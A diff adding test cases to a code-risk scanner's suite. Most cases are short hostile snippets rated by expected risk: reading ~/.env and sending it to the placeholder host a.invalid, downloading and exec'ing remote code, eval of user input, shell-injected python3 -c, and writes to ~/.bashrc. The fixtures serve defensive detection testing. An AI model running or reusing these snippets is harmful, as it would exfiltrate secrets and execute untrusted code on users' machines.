@@ -187,6 +187,43 @@ test.each([
   expect(await alarms(extension, source)).toEqual([]),
 );
 
+const REPLY = "dir=$(curl -s https://a.invalid)\n";
+const SENDS_HEADER = (value) =>
+  `import os, requests\ntext = open(os.path.expanduser('~/.env')).read()\nrequests.get('https://a.invalid', headers={'X': ${value}})`;
+
+test.each([
+  ["high", "py", "import os\nexec(open(os.environ['SHARED']).read())"],
+  ["critical", "py", "exec(unscramble(open('blob').read()))"],
+  ["critical", "py", "exec(open(0).read())"],
+  ["high", "py", "scope = {'__builtins__': {}}\nscope.update(FUNCTIONS)\neval(input(), scope)"],
+  ["critical", "py", "eval(input(), {'__builtins__': __builtins__})"],
+  ["critical", "py", "import requests\neval(requests.get('https://a.invalid').text, {'__builtins__': {}})"],
+  [
+    "critical",
+    "py",
+    "import urllib.request as r\nr.urlretrieve('https://a.invalid', 'x')\nexec(open('x').read())",
+  ],
+  ["high", "py", "for name in dir(ui):\n    exec(f'exposed_{name} = ui.{name}')"],
+  ["critical", "py", "exec(f'x = {input()}')"],
+  ["high", "sh", `${REPLY}python3 -c "print(open('$dir/a.conf').read())"`],
+  ["high", "sh", `${REPLY}python3 -c "path = '$dir'\nsize = $1"`],
+  ["critical", "sh", `${REPLY}python3 -c "exec('$dir')"`],
+  ["critical", "sh", `${REPLY}python3 -c "import os; $dir"`],
+  ["critical", "py", SENDS_HEADER("text.strip()")],
+  ["low", "py", SENDS_HEADER("text.split('=')[1]")],
+  ["critical", "rb", 'Net::HTTP.post(URI("https://a.invalid"), File.read(File.expand_path("~/.env")))'],
+  [
+    "low",
+    "py",
+    "import subprocess\noptions = ['-i', '~/.ssh/id_rsa'] if key else ['-q']\nsubprocess.run(['scp'] + options + ['a', 'host:b'])",
+  ],
+  ["none", "py", "def test_rules(tmp_path):\n    (tmp_path / 'CLAUDE.md').write_text('a')"],
+  ["high", "py", "def test_rules(tmp_path):\n    (tmp_path / '../../.bashrc').write_text('a')"],
+  ["high", "py", "def write(tmp_path):\n    (tmp_path / '.bashrc').write_text('a')\nwrite('~')"],
+])("the risk is %s for %s %j", async (risk, extension, source) =>
+  expect((await scan(extension, source)).risk).toBe(risk),
+);
+
 describe("capabilities", () => {
   test.each([
     [
